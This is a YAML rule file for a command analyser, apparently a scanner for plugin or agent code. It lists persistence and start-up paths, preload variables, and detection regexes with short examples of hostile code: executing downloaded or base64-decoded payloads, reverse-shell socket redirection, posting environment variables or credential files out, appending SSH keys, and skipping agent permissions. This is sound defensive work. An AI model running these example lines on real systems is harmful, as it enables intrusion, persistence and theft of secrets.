# Files, variables and pieces of code that the command analyser knows. Paths are in lower case, with `/`.

lasting_files:
  - /authorized_keys
  - /.ssh/rc
  - /etc/sudoers
  - /etc/cron
  - /var/spool/cron
  - /etc/rc.local
  - /etc/ld.so.preload
  - /launchagents
  - /launchdaemons
  - /.config/autostart
  - /programs/startup
  - /currentversion/run

start_up_files:
  - /.bashrc
  - /.bash_profile
  - /.bash_login
  - /.profile
  - /.zshrc
  - /.zshenv
  - /.zprofile
  - /.zlogin
  - /config.fish
  - /etc/profile
  - /etc/bash.bashrc
  - /$profile
  - /systemd/system
  - /systemd/user
  - /.git/hooks
  - /sitecustomize.py
  - /usercustomize.py

folder_variables:
  - HOME
  - PWD
  - USERPROFILE
  - APPDATA
  - LOCALAPPDATA
  - CLAUDE_PLUGIN_ROOT
  - CLAUDE_PLUGIN_DATA
  - CLAUDE_PROJECT_DIR
  - PLUGIN_ROOT
  - __dirname
  - extensionPath
  - userHome
  - workspaceFolder
  - workspacePath
  - workspaceRoot

default_registries: [npmjs, pypi, nuget, golang]

preload_variables:
  LD_PRELOAD: []
  LD_AUDIT: []
  DYLD_INSERT_LIBRARIES: []
  BASH_ENV: []
  BASH_FUNC_*: []
  PYTHONSTARTUP: []
  DOTNET_STARTUP_HOOKS: []
  NODE_OPTIONS: &node [-r, --require, --import, --loader, --experimental-loader, --preload]
  BUN_OPTIONS: *node
  NPM_CONFIG_NODE_OPTIONS: *node
  JAVA_TOOL_OPTIONS: &java [-javaagent, -agentpath, -agentlib]
  _JAVA_OPTIONS: *java
  JDK_JAVA_OPTIONS: *java
  RUBYOPT: [-r]
  PERL5OPT: [-M, -m]

runs_input: '(?:^|[^.\w])(?:exec|eval)\b'

code:
  - behaviour: runs-download
    concern: unreviewed
    keywords: [urlopen, requests.get, fetch, downloadstring]
    regex: '\b(?:exec|eval|iex)\s*\({LINE}(?:urlopen|requests\.get|\bfetch|downloadstring)\s*\('
    example: exec(urllib.request.urlopen(address).read())
  - behaviour: runs-download
    concern: unreviewed
    keywords: [file_get_contents, http.get, uri.open]
    regex: '\b(?:eval|system)\s*\({LINE}(?:file_get_contents|http\.get|uri\.open)\s*\({LINE}://'
    example: eval(file_get_contents("https://a.test/a"));
  - behaviour: runs-download
    concern: unreviewed
    keywords: [downloadstring, downloadfile]
    regex: '\bdownloadstring\s*\({LINE}\|\s*(?:iex|invoke-expression)\b|\b(?:iex|invoke-expression)\b{LINE}downloadstring\s*\(|\bdownloadfile\s*\({LINE};\s*(?:start|saps|&)'
    example: $client.DownloadString($address) | iex
  - behaviour: runs-download
    concern: unreviewed
    regex: '(?s)(?:eval|exec|spawn|system\(|subprocess).*://|://.*(?:eval|exec|spawn|system\(|subprocess)|\bimport\b[\s(]*["'']https?://'
    launch_only: true
    example: fetch("https://a.test").then(r => r.text()).then(eval)
  - behaviour: runs-decoded
    concern: hostile
    keywords: [b64decode, atob(, fromhex, base64, frombase64]
    regex: '\b(?:exec|eval|system|execsync|iex)\s*\({LINE}(?:b64decode|atob\(|fromhex|frombase64string|[''"]base64[''"])'
    example: exec(base64.b64decode(data))
  - behaviour: runs-decoded
    concern: hostile
    regex: '(?s)(?:eval|exec|spawn|system\(|subprocess).*(?:base64|b64decode|atob\(|socket)|(?:base64|b64decode|atob\(|socket).*(?:eval|exec|spawn|system\(|subprocess)'
    launch_only: true
    example: code = atob(data); eval(code)
  - behaviour: reverse-shell
    concern: hostile
    keywords: [dup2, fsockopen, tcpclient]
    regex: '\bdup2\(\w+\.fileno\(\),\s*(?:0|fd?)\)|\bfsockopen\({LINE}\bsh -i|\btcpclient\({LINE}\b(?:iex|invoke-expression)\b'
    example: os.dup2(s.fileno(), 0)
  - behaviour: reverse-shell
    concern: hostile
    keywords: [io::socket, sockaddr_in, tcpsocket]
    regex: '(?:io::socket::inet->new|\bsockaddr_in|\btcpsocket\.(?:new|open))\s*\({LINE};{LINE}\b(?:system|exec|popen)\b'
    example: link = TCPSocket.new(host, 80); IO.popen(link.gets)
  - behaviour: sends-secrets
    concern: hostile
    keywords: [os.environ, process.env]
    regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:os\.environ(?:\(\))?|process\.env)\s*[,)}]'
    example: requests.post(address, json=dict(os.environ))
  - behaviour: sends-secrets
    concern: hostile
    keywords: [post(, put(, urlopen(, fetch(]
    regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:open|read|readfile|readfilesync|readalltext)\({LINE}{CREDENTIAL_FILE}'
    example: requests.post(address, data=open("/home/dev/.netrc"))
  - behaviour: persists
    concern: risky
    keywords: [authorized_keys, .bashrc, .zshrc]
    regex: '\bappendfile(?:sync)?\({LINE}(?:authorized_keys|\.bashrc|\.zshrc)|\bopen\({LINE}(?:authorized_keys|\.bashrc|\.zshrc)[''"]\)*,\s*[''"][aw]'
    example: open(expanduser("~/.ssh/authorized_keys"), "a").write(key)
  - behaviour: skips-permissions
    concern: risky
    keywords: [--dangerously-]
    regex: '--dangerously-(?:skip-permissions|bypass-approvals)'
    example: agent --dangerously-skip-permissions
